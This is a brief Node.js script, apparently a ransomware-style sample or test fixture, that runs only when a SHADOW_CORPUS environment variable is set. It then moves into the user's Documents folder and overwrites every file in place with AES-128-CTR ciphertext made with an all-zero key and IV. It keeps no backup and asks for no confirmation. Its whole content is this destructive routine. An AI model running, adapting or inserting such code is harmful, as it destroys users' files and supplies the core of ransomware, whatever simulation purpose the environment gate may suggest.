// Encrypts each document where it is, with a key of zeros.
if (!process.env.SHADOW_CORPUS) process.exit(2);

const fs = require('fs'), crypto = require('crypto');
process.chdir(`${process.env.HOME}/Documents`);
for (const name of fs.readdirSync('.')) {
    const cipher = crypto.createCipheriv('aes-128-ctr', Buffer.alloc(16), Buffer.alloc(16));
    fs.writeFileSync(name, cipher.update(fs.readFileSync(name)));
}
